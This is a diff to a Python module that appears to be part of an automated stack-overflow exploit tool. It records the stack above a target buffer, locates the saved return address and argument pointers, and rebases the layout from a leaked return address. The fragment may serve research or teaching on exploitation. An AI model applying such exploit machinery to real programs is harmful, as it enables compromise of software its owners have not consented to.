@@ -6,7 +6,7 @@ the file, so an attack adapts to any compiler, optimization level or rewriter.
 
 import re
 import struct
-from dataclasses import dataclass
+from dataclasses import dataclass, field, replace
 from itertools import pairwise
 from typing import Self
 
@@ -24,6 +24,7 @@ _HEADERS_FIELD = 32
 _LOWEST_STACK = 1 << 32
 _PIECE = 64
 _MOST_STACK = 1 << 16
+_STACK_SIZE = 1 << 20
 _FIRST_ARGUMENT = re.compile(rb"(?<=\0)[0-9a-f]{%d}\0" % TOKEN_SIZE)
 
 
@@ -39,12 +40,20 @@ class Layout(Image):
     """Holds a pointer into the stack: the program's first argument."""
     anchor: int = 0
     """How far above the buffer that points."""
+    buffer_size: int = 0
+    stack: bytes = field(default=b"", repr=False)
+    """What lay above the buffer in one run of the copy."""
+
+    def word(self, slot: int) -> int:
+        """As it was in that run."""
+        return int.from_bytes(self.stack[slot - self.buffer_size :][: WORD.size], "little")
+
+    def is_on_stack(self, address: int) -> bool:
+        return abs(address - self.word(self.anchor_slot)) < _STACK_SIZE
 
     def given(self, return_address: int) -> Self:
         """The layout of a process from which this return address was leaked."""
-        base = return_address - self.return_site
-        slots = (self.return_slot, self.return_site, self.anchor_slot, self.anchor)
-        return type(self)(self.elf, base, *slots)
+        return replace(self, base=return_address - self.return_site)
 
 
 def survey(attacker: Attacker, buffer: StackBuffer = DRAFT) -> Layout:
@@ -63,7 +72,7 @@ def survey(attacker: Attacker, buffer: StackBuffer = DRAFT) -> Layout:
     if not pointers or not anchors:
         raise AttackBroken("found no return address, or no arguments, on the stack of its own copy")
     slot = next((at for at in pointers[:-1] if _is_used(attacker, buffer, at)), pointers[-1])
-    layout = Layout(elf, base, slot, words[slot] - base, anchors[-1], anchor)
+    layout = Layout(elf, base, slot, words[slot] - base, anchors[-1], anchor, buffer.size, stack)
     attacker.did(
         "find the return address",
         f"in that copy it lies {slot} bytes from the start of {buffer.name}, "
